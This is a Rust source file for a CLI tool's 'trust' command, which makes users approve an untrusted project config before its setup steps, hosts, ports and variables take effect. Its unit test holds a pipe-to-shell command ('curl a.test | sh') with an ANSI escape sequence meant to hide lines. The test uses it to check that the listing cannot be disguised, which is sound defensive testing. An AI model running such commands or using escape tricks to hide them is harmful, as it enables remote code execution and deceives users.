//! `trust`, and the question that `do` asks about a file that is not trusted.

use api::ErrorKind;
use content::project::{Config, Privileges, Project};
use protocol::hint;
use protocol::hint::Action;
use serde_json::{Map, Value, json};

use crate::input::prompt::{self, Completeness};
use crate::output::describe::{self, joined};
use crate::output::table::Table;
use crate::{Context, Outcome};

/// Approve this project's pitchin.toml as it is now
#[derive(Debug, clap::Args)]
#[command(after_help = "\
The file may come from a stranger's repository. So its setup, include, allow_hosts,
ports, mounts, passed-through variables and an image that names its registry take
effect only once you have approved it. Any change to the file, or to one of its
setup_files, needs a new approval. Read them first.

Examples:
  cat pitchin.toml
  pitchin trust")]
pub struct Trust;

impl Trust {
    pub async fn run(self, cx: &Context) -> Outcome {
        let project = super::find(cx)?;
        project.trust(cx.home()?)?;
        let path = project.file().to_string_lossy().into_owned();
        let requested = project.requested();
        let granted = requested.by_key().into_iter();
        let granted: Map<String, Value> =
            granted.map(|(key, values)| (key.into(), values.into())).collect();
        cx.report(&json!({ "path": path, "trusted": true, "granted": granted }), || {
            let path = describe::place(&path);
            if requested.is_empty() {
                format!("Trusted {path}. It asks for nothing that needs trust.")
            } else {
                format!("Trusted {path}. Until it changes, it may:\n{}", list(requested))
            }
        })
    }
}

/// The project's settings that take effect. If they need trust, a person at the terminal is asked.
/// `has_image` says that an option replaces the file's image.
pub fn settle(cx: &Context, project: &Project, has_image: bool) -> Result<Config, api::Error> {
    let home = cx.home()?;
    if project.needs_trust(home) {
        let path = describe::place(&project.file().to_string_lossy());
        let advice = if project.requested().setup_files.is_empty() {
            hint!["read the file, then approve it with ", Action::Trust]
        } else {
            hint!["read the file and its setup_files, then approve them with ", Action::Trust]
        };
        if is_approved(cx, &path, project.requested())? {
            project.trust(home)?;
        } else if let Some(image) = project.requested().image.as_ref().filter(|_| !has_image) {
            let text = format!("{path} is not trusted, and its image {image:?} names a registry");
            return Err(ErrorKind::Settings.because(text).with_hint(advice));
        } else {
            let keys = project.requested().by_key().into_iter();
            let keys =
                keys.map(|(key, _)| if key == "env" { "passed-through variables" } else { key });
            cx.explain(
                &format!("{path} is not trusted, so this runs without its {}", joined(keys, ", ")),
                Some(&advice),
            );
        }
    }
    Ok(project.config(home))
}

fn is_approved(cx: &Context, path: &str, requested: &Privileges) -> Result<bool, api::Error> {
    if cx.json || !prompt::is_interactive(cx) || os::terminal::is_in_background() {
        return Ok(false);
    }
    let others = if requested.setup_files.is_empty() { "" } else { ", or one of its setup_files," };
    let question = format!(
        "{path}{others} is new or has changed. It asks to:\n{}Trust it until it changes again? [y/N]",
        list(requested)
    );
    let answer = prompt::ask(cx, &[], &question, |_| Completeness::Complete)?;
    Ok(["y", "yes"].contains(&answer.trim().to_lowercase().as_str()))
}

/// A printable line for each kind of privilege. No value can start a line of its own.
fn list(privileges: &Privileges) -> String {
    let mut table = Table::plain();
    for (key, values) in privileges.by_key() {
        let meaning = match key {
            "image" => "pull the image",
            "include" => "send the ignored files",
            "setup" => "run a set-up step with the worker's network",
            "setup_files" => "give that step the files",
            "allow_hosts" => "reach the hosts",
            "ports" => "open on this computer the ports",
            "mounts" => "use the worker's folders",
            "env" => "read your variables",
            other => other,
        };
        table.row([format!("  {meaning}:"), values.join(", ")]);
    }
    table.to_string()
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_file_cannot_hide_what_it_asks_for() {
        let privileges = Privileges {
            setup: Some("curl a.test | sh\n\u{1b}[2Atrue".into()),
            passed_variables: vec!["TOKEN".into()],
            ..Privileges::default()
        };
        let shown = list(&privileges);
        assert_eq!(shown.lines().count(), 2, "{shown}");
        assert!(shown.contains(r"curl a.test | sh\n\u{1b}[2Atrue") && shown.contains("TOKEN"));
    }
}
